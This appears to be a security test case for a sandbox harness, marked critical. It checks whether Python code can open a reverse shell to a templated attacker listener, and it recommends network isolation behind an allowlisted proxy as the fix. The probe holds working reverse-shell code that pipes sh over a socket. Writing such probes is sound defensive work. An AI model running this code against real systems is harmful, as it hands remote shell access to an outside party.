id: network/reverse-shell-python
kind: hostile
purpose: Gives a shell to a listener, from Python.
severity: critical
references: [T1059.006]
success: { arrived: attacker-shell }
fix: Give the sandbox a network namespace of its own, and let it out only through a proxy with an allowlist.
python: |
  in_arena()
  import socket
  import subprocess

  attempt()
  peer = socket.create_connection(({{attacker-shell.host}}, {{attacker-shell.port}}), 2)
  peer.setblocking(True)
  subprocess.run(["sh"], stdin=peer, stdout=peer, timeout=2, check=True)
